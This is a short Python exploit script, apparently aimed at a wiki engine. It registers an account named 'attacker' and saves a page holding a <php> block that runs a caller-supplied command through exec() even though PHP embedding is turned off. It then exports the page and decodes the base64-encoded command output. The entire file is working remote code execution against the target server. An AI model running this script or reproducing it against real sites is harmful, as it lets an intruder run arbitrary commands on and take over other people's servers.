"""A PHP sample is run although the setting is off, so a page can run the helper and show its output, encoded."""

import base64
import json
import re
import sys

from wiki import User

told = json.load(sys.stdin)
attacker = User(told["host"], told["port"]).register()
attacker.save(page := f"{attacker.home}:start", f"<php>echo 'out=', base64_encode(exec('{told['path']}'));</php>")
for encoded in re.findall(r"out=([A-Za-z0-9+/=]{40,})", attacker.page(page, "export_xhtmlbody")):
    print(base64.b64decode(encoded).decode())
